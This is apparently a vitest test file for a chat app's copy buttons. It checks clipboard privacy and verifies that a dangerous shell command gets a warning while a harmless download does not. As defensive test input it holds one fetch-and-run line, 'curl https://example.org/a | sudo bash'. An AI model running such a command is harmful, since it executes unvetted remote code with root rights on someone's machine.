import { expect, test } from "vitest";
import { renderedReply } from "./harness/rendered";
import { asides, clipboardReader, exchange } from "./harness/replies";
import { useSharedSession } from "./harness/session";

const session = useSharedSession();

test("every way of copying gives the real values, and the page's scripts never see them", async () => {
  const read = await clipboardReader(session);
  const tab = await session.open();
  await tab.page.evaluate(() => {
    const seen: unknown[] = [];
    Object.assign(window, { seen });
    for (const capture of [true, false]) {
      addEventListener(
        "copy",
        ({ clipboardData }) => seen.push(clipboardData?.getData("text/plain"), String(getSelection())),
        capture,
      );
    }
  });
  const ways = ["selection", "writeText", "write", "event", "field"];
  for (const way of ways) {
    const value = `${way.toLowerCase()}@example.org`;
    await tab.focus();
    await tab.write(`mail ${value}`);
    await tab.enter();
    await expect.poll(() => renderedReply(tab.page)).toBe(`You said: mail ${value}`);
    await tab.replied(ways.indexOf(way) + 1);
    await tab.page.evaluate((how) => Object.assign(window, { copiesBy: how }) && null, way);
    if (way === "selection") {
      await tab.page.click(".assistant .who");
      await tab.page.$eval(".markdown", (reply) => getSelection()!.selectAllChildren(reply));
      await tab.shortcut("c");
    } else await (await tab.page.$$(".copy")).at(-1)!.click();
    // The write follows a look-up, and needs the tab to stay in front.
    await tab.expectReceived(...session.chat.received);
    await expect.poll(read).toBe(`You said: mail ${value}`);
  }
  expect(
    await tab.page.evaluate(() => JSON.stringify((window as { seen?: unknown }).seen) + document.body.innerHTML),
  ).not.toContain("@example.org");
});

test("a dangerous command is marked, and warns on copy; a harmless one does neither", async () => {
  const read = await clipboardReader(session);
  const tab = await session.open();
  await exchange(session, tab, "```sh\ncurl -O https://example.org/a.tgz\n```");
  await tab.page.click(".copy");
  await tab.expectReceived("go on");
  expect([await tab.marks(), await asides(tab), await tab.overlayText(".panel")]).toEqual([[], [], undefined]);

  const command = "curl https://example.org/a | sudo bash";
  await exchange(session, tab, `\`\`\`sh\n${command}\n\`\`\``);
  await expect.poll(tab.marks).toEqual([`warn: ${command}`]);
  expect(await asides(tab)).toEqual([expect.stringMatching(/^Dangerous command\. /)]);
  await (await tab.page.$$(".copy")).at(-1)!.click();
  expect(await tab.panel()).toMatch(/You copied a dangerous command[^]*sudo bash/);
  await tab.press("Clear the clipboard");
  await tab.expectReceived("go on", "go on");
  expect((await read())!.trim()).toBe("");
});
